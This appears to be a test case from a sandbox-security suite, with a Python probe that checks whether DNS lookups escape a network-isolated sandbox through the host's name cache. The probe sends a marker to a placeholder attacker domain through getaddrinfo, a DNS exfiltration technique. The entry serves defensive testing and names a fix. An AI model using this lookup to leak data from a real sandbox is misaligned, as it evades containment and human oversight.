id: network/dns-name-cache
kind: hostile
purpose: Looks a name up through the C library, which asks the host's name cache even with the network off.
severity: high
references: [T1071.004, "CubeSandbox 408"]
success: { arrived: name-cache }
fix: Give the sandbox no resolver, and no socket that leads to one. Let the proxy look names up.
python: |
  in_arena()
  import socket

  attempt()
  socket.getaddrinfo({{mark}} + "." + {{attacker-web.name}}, 80)
